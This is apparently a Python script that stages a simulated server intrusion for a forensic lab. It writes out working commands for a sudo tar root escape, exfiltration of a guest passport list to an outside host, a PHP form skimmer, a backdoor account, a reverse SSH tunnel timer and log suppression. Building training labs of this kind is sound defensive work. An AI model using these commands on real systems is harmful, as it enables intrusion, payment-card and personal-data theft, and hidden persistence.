"""A vendor's support account is used by someone else, who leaves its narrow sudo rule and skims the booking form."""

from lab import routine
from lab.host import Host, Login
from lab.terminal import Terminal

INES = Login("ines", "10.20.1.34", "walnut-Comet-48", "ines@frontdesk")
VENDOR = Login("stayware", "198.51.100.230", "Sw-support#2291")

INTRUDER = "203.0.113.173"
COLLECTOR = "192.0.2.45"
SITE = "/var/www/booking"
LOG = "/var/log/stayware/app.log"


def play(host: Host) -> None:
    host.install("booking", "Europe/Madrid", without=["auditd"])
    routine.php_site(host, SITE, "Book a room")
    host.add_account(INES, "sudo,adm")
    host.add_account(VENDOR)
    host.write(f"{SITE}/pay.php", "<?php\necho 'Paid';\n")
    host.write(LOG, "started\n", "600")
    host.write("/var/lib/stayware/guests.csv", "name,passport\n" + "A Guest,X0000000\n" * 3000, "600")
    rule = "stayware ALL=(root) /usr/bin/systemctl restart php8.2-fpm, /usr/bin/tar, /usr/bin/tail\n"
    host.write("/etc/sudoers.d/stayware", rule, "440")
    host.boot()

    for day in (1, 3):
        host.at(day, "09:45")
        routine.visitors(host, "/pay.php")
        routine.rounds(host, INES)
        host.at(day, "12:30")
        _support(host)
    host.at(4, "05:21")
    routine.ssh_scan(host, "192.0.2.222")

    host.at(5, "19:37")
    with host.step(
        "Logs in with the vendor's password", INTRUDER, proof=f"grep 'Accepted.*{INTRUDER}' /var/log/auth.log"
    ):
        shell = host.ssh(VENDOR.moved_to(INTRUDER))
        shell.run("last -n 5\nsudo -l")
    _skim(host, shell)
    shell.close()

    host.at(6, "11:10")
    routine.request(host, "198.51.100.119", "/pay.php", "-d", "card=4111111111111111")
    host.check("grep 4111 $OUTSIDE/tmp/received/px")
    host.at(7, "09:40")
    routine.visitors(host, "/pay.php")
    routine.rounds(host, INES)
    _support(host)
    host.check(f"ss -tn state established | grep {COLLECTOR}:22")


def _support(host: Host) -> None:
    with host.session(VENDOR) as shell:
        shell.run(f"sudo tail {LOG}\nsudo tar -czf /tmp/support.tgz {LOG}\nsudo systemctl restart php8.2-fpm")


def _skim(host: Host, shell: Terminal) -> None:
    host.add_remote(COLLECTOR)
    with host.step(
        "Gets a root shell out of tar",
        "checkpoint-action",
        proof="grep checkpoint-action /var/log/auth.log",
    ):
        shell.run("sudo tar -cf /dev/null /dev/null --checkpoint=1 --checkpoint-action=exec=/bin/bash\nid")
    with host.step("Copies the guest list out", "guests.csv", proof="test -s $OUTSIDE/tmp/home/guests.csv"):
        host.remote_file("/srv/k", host.private_key("drop"))
        shell.run(f"""
            wget -qO /dev/shm/k {COLLECTOR}/k; chmod 600 /dev/shm/k
            scp -q -i /dev/shm/k -o StrictHostKeyChecking=no /var/lib/stayware/guests.csv ops@{COLLECTOR}:
            install -D -m 600 /dev/shm/k /root/.ssh/id_ed25519; shred -u /dev/shm/k
        """)
    with host.step(
        "Has PHP send every posted form away",
        "auto_prepend_file",
        "locale.inc",
        proof="grep auto_prepend /etc/php/8.2/fpm/conf.d/30-locale.ini",
        lasting=True,
    ):
        options = '["http"=>["method"=>"POST","content"=>json_encode($_POST)]]'
        code = (
            f'<?php if ($_POST) @file_get_contents("http://{COLLECTOR}/px", false, stream_context_create({options}));'
        )
        shell.run(f"""
            echo '{code}' > /usr/lib/php/locale.inc
            echo 'auto_prepend_file=/usr/lib/php/locale.inc' > /etc/php/8.2/fpm/conf.d/30-locale.ini
            systemctl reload php8.2-fpm
        """)
    with host.step(
        "Gives the account games a shell, a password and sudo",
        ("usermod", "games"),
        "password changed for games",
        "/usr/games:/bin/bash",
        proof="id games | grep sudo",
    ):
        shell.run("usermod -s /bin/bash -aG sudo games; echo games:Lobo-9931 | chpasswd")
    with host.step(
        "Adds a timer that opens a tunnel",
        "certwatch",
        proof="systemctl is-active certwatch.timer",
        lasting=True,
    ):
        tunnel = f"/usr/bin/ssh -N -o StrictHostKeyChecking=no -R 2222:localhost:22 ops@{COLLECTOR}"
        shell.run(rf"""
            cd /etc/systemd/system
            printf '[Service]\nExecStart={tunnel}\n' > certwatch.service
            printf '[Timer]\nOnCalendar=daily\n[Install]\nWantedBy=timers.target\n' > certwatch.timer
            systemctl enable --now certwatch.timer
        """)
    with host.step(
        "Has rsyslog drop lines about the address and the account",
        "05-noise.conf",
        proof="test -s /etc/rsyslog.d/05-noise.conf",
    ):
        shell.run(rf"""
            printf ':msg, contains, "%s" stop\n' {INTRUDER} games > /etc/rsyslog.d/05-noise.conf
            systemctl restart rsyslog
        """)
